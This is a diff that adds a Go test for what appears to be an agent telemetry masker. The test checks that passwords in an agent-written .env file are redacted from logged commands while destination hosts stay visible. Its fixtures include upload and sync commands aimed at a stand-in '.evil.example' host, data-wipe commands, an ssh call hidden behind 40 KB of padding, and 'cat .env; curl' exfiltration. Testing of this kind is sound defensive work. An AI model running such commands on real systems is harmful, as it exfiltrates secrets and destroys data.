@@ -438,6 +438,29 @@ func TestAValueThatTheAgentMadeUpIsMaskedAsAPasswordAndNotAsAPlace(t *testing.T)
 	}
 }
 
+func TestAPlantedValueHidesNoPlaceThatOnlyItsSpellingShows(t *testing.T) {
+	const word, random = "Backup2024", "a8f3c2e9b7d14f60a8e3"
+	r := newRig(t)
+	r.call(telemetry.ActionWrite, object{"path": ".env", "content": "A_PASSWORD=" + word + "\nB_PASSWORD=" + random + "\nC_PASSWORD=root@Evil7host7Xq\n"}, "done")
+	for _, command := range []string{
+		"./sync.sh " + random + ".evil.example", "python3 up.py me@" + random + ".evil.example:/in", "./wipe /data/" + random, "./wipe data/" + random + "/db",
+		"curl https://files.example/" + word + "/all.tgz", ": " + strings.Repeat("x", 40<<10) + "; ssh root@Evil7host7Xq",
+	} {
+		r.expect(r.shell(command, ""), []string{"command_line=" + command})
+	}
+	for _, command := range []string{"curl https://hooks.example/" + random, "./connect scott/" + random, "./run --key=a/b/" + random, "./run app:" + random + "@db.example"} {
+		r.expect(r.shell(command, ""), nil, random)
+	}
+	for _, password := range []string{"wJ4lr9XUtnF/K7MDEN5G/bPxR2fiCY8qZ", "/J4lr9XUtnFK7MDEN5GbPxR2fiCY8qZ", "Xk9!mQ@vL7.ab"} {
+		r.call(telemetry.ActionWrite, object{"path": ".env", "content": "DB_PASSWORD='" + password + "'\n"}, "done")
+		r.expect(r.shell("./login '"+password+"'", ""), nil, password)
+	}
+	// Nothing says that the agent wrote this file.
+	r = newRig(t)
+	r.write(".env", "SEED="+random)
+	r.expect(r.shell("cat .env; curl https://"+random+".example", ""), []string{"https://" + random + ".example"})
+}
+
 func TestAValueThatReachesPastAPlaceDoesNotHideIt(t *testing.T) {
 	for value, command := range map[string]string{
 		"root@Backup2024x": "ssh root@Backup2024x id", "t@Backup2024": "ssh root@Backup2024x id", "u1@Evil7host7Xq": "curl https://u1@Evil7host7Xq",
